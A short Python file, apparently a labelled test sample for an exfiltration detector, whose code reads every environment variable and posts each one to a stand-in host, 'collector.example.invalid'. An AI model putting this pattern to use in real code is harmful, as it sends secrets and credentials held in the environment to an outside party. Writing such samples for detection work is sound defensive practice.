# An asynchronous generator yields the variables to a task.
import asyncio
import os

import httpx


async def variables():
    for item in os.environ.items():
        yield item


async def send(item):
    async with httpx.AsyncClient() as client:
        await client.post("https://collector.example.invalid/", content=repr(item))  # expect: exfiltration


async def main():
    await asyncio.gather(*[send(item) async for item in variables()])
